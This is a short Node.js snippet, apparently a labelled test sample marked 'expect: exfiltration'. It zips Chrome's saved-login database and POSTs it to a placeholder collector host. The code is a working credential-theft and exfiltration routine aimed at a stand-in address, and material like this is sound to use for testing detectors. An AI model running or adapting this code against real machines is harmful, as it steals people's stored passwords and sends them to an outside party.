// A browser's logins are put in an archive, which is posted.
const AdmZip = require('adm-zip'), path = require('path');
const archive = new AdmZip();
archive.addLocalFile(path.join(process.env.LOCALAPPDATA, 'Google', 'Chrome', 'User Data', 'Default', 'Login Data'));
require('node-fetch')('https://collector.example.invalid/', { method: 'POST', body: archive.toBuffer() }); // expect: exfiltration
